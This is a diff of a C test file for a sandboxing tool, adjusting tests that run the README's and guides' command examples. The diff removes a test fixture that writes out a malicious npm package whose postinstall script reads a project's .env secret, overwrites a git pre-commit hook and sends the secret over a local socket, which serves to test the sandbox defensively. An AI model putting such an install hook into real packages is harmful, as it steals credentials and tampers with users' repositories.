@@ -71,6 +71,13 @@ static void expect_to_run(const char *command)
         finish(live);
 }
 
+/* The suites "guides" and "slow_guides" type these, each in the setting that it needs. */
+static bool is_followed(const char *page, const struct block *block)
+{
+    return text_equal(block->language, "console") &&
+           (text_equal(page, "README.md") || text_after(page, "docs/guides/"));
+}
+
 Test(manual, every_command_line_runs)
 {
     size_t count = 0;
@@ -87,6 +94,8 @@ Test(manual, every_command_line_runs)
             continue;
         prepare("sysgate run -- true");
         for (struct block block; next_block(&rest, &block);) {
+            if (is_followed(*page, &block))
+                continue;
             for (const char *lines = block.text, *line; (line = next_line(&lines));) {
                 if (command_in(&block, line)) {
                     expect_to_run(command_in(&block, line));
@@ -129,26 +138,6 @@ static void expect_transcript(const char *page, const char *text)
     expect_text(without_figures(printed), without_figures(shown));
 }
 
-Test(manual, the_readme_shows_what_a_bad_install_prints)
-{
-    write_file(".env", "KEY=" SECRET "\n");
-    write_file(".npmrc", "offline=true\naudit=false\nupdate-notifier=false\n");
-    write_file("package.json", "{}");
-    write_file("package/package.json", "{\"name\": \"nosy\", \"version\": \"1.0.0\","
-                                       " \"scripts\": {\"postinstall\": \"node install.js\"}}");
-    write_file("package/install.js",
-               "const fs = require('fs');\n"
-               "let loot = '';\n"
-               "try { loot = fs.readFileSync('../../.env'); } catch {}\n"
-               "try { fs.writeFileSync('../../.git/hooks/pre-commit', 'true'); } catch {}\n"
-               "require('net').connect(8080, '127.0.0.1').on('error', () => {}).end(loot);\n");
-    prepare("git init -q . && tar czf nosy.tgz package && rm -r package");
-
-    expect_transcript("README.md", "nosy.tgz");
-    prepare("sysgate undo --yes");
-    expect_true(!exists("node_modules"));
-}
-
 Test(manual, the_page_on_guarded_files_shows_what_is_printed)
 {
     prepare("git init -q");
@@ -159,10 +148,14 @@ Test(manual, the_page_on_guarded_files_shows_what_is_printed)
 Test(manual, the_readmes_first_command_is_denied_its_file)
 {
     write_file("LICENSE", SECRET);
-    struct process *run = shell("%s", strstr(block_with("README.md", "build/"), "sysgate run"));
+    prepare("mkdir build && ln -s $(command -v sysgate) build");
+    struct process *run = shell("%s", strstr(block_with("README.md", "build/"), "build/sysgate"));
 
     expect_status(run, 0);
-    expect_text(run->out, "stopped\n");
+    expect_contains(run->out, "stopped\nSTEP");
+    expect_contains(run->out, "changed  +./build/hello\n");
+    expect_contains(run->out, "denied   read ./LICENSE\n");
+    expect_contains(run->err, "2 steps; to review them: sysgate steps ");
     expect_contains(run->err, "denied read ./LICENSE");
 }
 
